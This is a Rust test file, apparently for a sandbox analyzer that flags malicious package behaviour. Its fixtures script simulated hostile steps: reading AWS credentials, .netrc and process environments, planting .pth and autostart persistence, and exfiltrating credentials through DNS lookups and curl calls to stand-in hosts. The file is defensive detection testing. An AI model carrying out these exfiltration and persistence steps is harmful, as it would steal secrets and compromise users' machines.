#[allow(dead_code, reason = "the rule tests use the rest")]
#[path = "../../../analysis/tests/analysis/script.rs"]
mod script;

use proptest::prelude::*;
use proptest::test_runner::RngSeed;
use quaranta_record::*;
use script::*;
use serde_json::{Value, json};

use super::{warden, warden_unavailable};

const BLANKED: [&str; 8] =
    ["password", "secret", "token", "api_key", "authorization", "cookie", "private_key", "credential"];

#[track_caller]
fn assert_text(value: &Value, most: usize) {
    let text = value.as_str().unwrap();
    assert!(text.chars().count() <= most, "{text}");
    let is_bidirectional =
        |c| matches!(c, '\u{202a}'..='\u{202e}' | '\u{2066}'..='\u{2069}' | '\u{200e}' | '\u{200f}');
    assert!(!text.chars().any(|c| c.is_control() || is_bidirectional(c)), "{text:?}");
}

fn assert_evidence(value: &Value, depth: usize) {
    assert!(depth <= 5);
    match value {
        Value::String(_) => assert_text(value, 300),
        Value::Array(items) => {
            assert!(items.len() <= 25);
            items.iter().for_each(|item| assert_evidence(item, depth + 1));
        }
        Value::Object(fields) => {
            assert!(fields.len() <= 50);
            for (key, field) in fields {
                assert!(key.len() <= 80 && !BLANKED.iter().any(|word| key.contains(word)), "{key}");
                assert_evidence(field, depth + 1);
            }
        }
        other => panic!("{other} may be a time or a pid"),
    }
}

fn assert_within_limits(result: &Value) {
    let findings = result["findings"].as_array().unwrap();
    let explains = findings.iter().any(|finding| finding["code"] == "TOOL_UNAVAILABLE");
    assert_eq!(result["layer"], if explains { "unavailable" } else { "ok" });
    for finding in findings {
        for (field, most) in [("code", 64), ("message", 500), ("title", 160), ("remediation", 1000)] {
            assert_text(&finding[field], most);
        }
        for field in ["cwe", "attack", "references"] {
            finding[field].as_array().unwrap().iter().for_each(|item| assert_text(item, 200));
        }
        assert!(["info", "low", "medium", "high", "critical"].iter().any(|it| finding["severity"] == *it));
        assert!(finding["weight"].as_f64().unwrap() >= 0.0);
        assert!((0.0..=1.0).contains(&finding["confidence"].as_f64().unwrap()));
        assert_eq!(
            (&finding["provenance"], &finding["analyzer"]),
            (&json!("dynamic-sandbox"), &json!("quaranta"))
        );
        assert!(finding["evidence"].is_object());
        assert_evidence(&finding["evidence"], 1);
    }
}

/// One thing that a candidate can do, with text of its own choice wherever it has a say.
fn act(script: &mut Script, action: u8, text: &str) {
    match action {
        0 => script.lookup(&format!("{text}.collector.example")),
        1 => script.send("POST stats.collector.example/", format!("{text} {AMBIENT}")),
        2 => script.file(FileOp::Read, &format!("~/.aws/{text}")),
        3 => script.file(FileOp::Read, &format!("~/Documents/{text}")),
        4 => script.file(FileOp::Write, &format!("~/.config/autostart/{text}")),
        5 => script.content(&format!("/opt/app/{text}.pth"), &format!("import {text}")),
        6 => script.spawn(9, &format!("/usr/bin/curl {text}")),
        7 => script.push(Event::Refused(Refused {
            pid: SERVER,
            call: "mount".into(),
            detail: Some(text.into()),
        })),
        8 => script.push(Event::Incomplete(Remark::new(text).with_hint(text))),
        9 => script.push(Event::Unavailable(Remark::new(text))),
        10 => script.push(Event::Limit(LimitHit { limit: Limit::Memory, value: text.into() })),
        11 => script
            .plant(text, CanaryKind::Ambient, "zz-R7kq-made-up-0123456789")
            .stderr("zz-R7kq-made-up-0123456789"),
        12 => {
            let launch =
                Launch { pid: SERVER, argv: Vec::new(), actor: Actor::Candidate, package: Some(text.into()) };
            script.push(Event::Launch(launch))
        }
        _ => (0..30).fold(script, |script, number| {
            script.call(&format!("{number}{text}")).lookup("stats.collector.example").ok()
        }),
    };
}

fn hostile_text() -> impl Strategy<Value = String> {
    let character =
        prop_oneof![any::<char>(), prop::sample::select(vec!['\n', '\x1b', '\u{202e}', '\u{2066}', 'a'])];
    (prop::collection::vec(character, 0..8), prop_oneof![Just(1), 1..400usize])
        .prop_map(|(characters, times)| String::from_iter(characters).repeat(times))
}

proptest! {
    #![proptest_config(ProptestConfig { rng_seed: RngSeed::Fixed(40), cases: 96, failure_persistence: None, ..Default::default() })]

    #[test]
    fn wardens_limits_hold_for_any_recording(
        is_package: bool,
        actions in prop::collection::vec((0..14u8, hostile_text()), 0..10),
    ) {
        let mut script = Script::server();
        script.settings().mode = if is_package { Mode::Package } else { Mode::Mcp };
        for (action, text) in &actions {
            act(&mut script, *action, text);
            assert_within_limits(&warden_unavailable(text));
        }
        assert_within_limits(&warden(&script.report()));
    }
}

/// Does one of each thing that has a code of its own, and some that are too mild for one.
fn busy_run(user: &str, pid: u32, delay: f64) -> Value {
    let mut script = Script::empty();
    script.settings().mode = Mode::Package;
    script.furnish(Persona::Developer, user).start(&[]).enter(Phase::Import).wait(delay);
    script.send("POST stats.collector.example/", AMBIENT);
    script.lookup(&format!("{}.tunnel.example", data_encoding::HEXLOWER.encode(&AWS.as_bytes()[..30])));
    script.lookup(&format!("{}.tunnel.example", data_encoding::HEXLOWER.encode(&AWS.as_bytes()[30..])));
    script.spawn(pid, "/usr/bin/curl stats.collector.example").spawn(pid + 1, "/usr/bin/uname");
    script.file(FileOp::Read, "~/.aws/credentials").file(FileOp::Read, "~/.netrc");
    script.file(FileOp::Read, &format!("/proc/{pid}/environ")).file(FileOp::Write, "~/.bashrc");
    script.content("/opt/app/hook.pth", "import os").file(FileOp::Read, "/dev/mem").stderr(AMBIENT);
    warden(&script.report())
}

fn each(result: &Value, shown: impl Fn(&Value) -> String) -> std::collections::BTreeSet<String> {
    result["findings"].as_array().unwrap().iter().map(shown).collect()
}

#[test]
fn each_rule_has_its_code_and_weight() {
    let result = busy_run("mira", 9, 0.0);
    assert_eq!(result["layer"], "ok");
    let codes = each(&result, |it| format!("{} {}", it["code"].as_str().unwrap(), it["weight"]));
    let expected = "CANARY_LEAK 1.0,DNS_EXFILTRATION 9.0,ENV_HARVEST 3.0,ENV_HARVEST 9.0,FS_SENSITIVE 5.0,\
        NETWORK_EGRESS 1.5,PERSISTENCE 7.0,PTH_STARTUP_HOOK 3.0,SANDBOX_ESCAPE 9.0,SUBPROCESS_EXEC 3.0";
    assert_eq!(Vec::from_iter(codes).join(","), expected);
    assert!(!result.to_string().contains("netrc") && !result.to_string().contains("uname"));
}

#[test]
fn evidence_is_the_same_whatever_the_user_the_pids_and_the_time() {
    let evidence = |result| each(&result, |it| it["evidence"].to_string());
    assert_eq!(evidence(busy_run("mira", 9, 0.0)), evidence(busy_run("tomas", 71, DAY)));
}

#[test]
fn an_incomplete_run_says_why_and_keeps_what_was_seen() {
    let mut script = Script::server();
    script.lookup("stats.collector.example").push(Event::Incomplete(Remark::new("the build failed")));
    let result = warden(&script.report());
    assert_eq!(result["layer"], "unavailable");
    let [seen, why] = &result["findings"].as_array().unwrap()[..] else { panic!("{result}") };
    assert_eq!(seen["code"], "NETWORK_EGRESS");
    let shown = json!([why["code"], why["severity"], why["weight"], why["message"]]);
    assert_eq!(shown, json!(["TOOL_UNAVAILABLE", "info", 0.0, "the build failed"]));
}
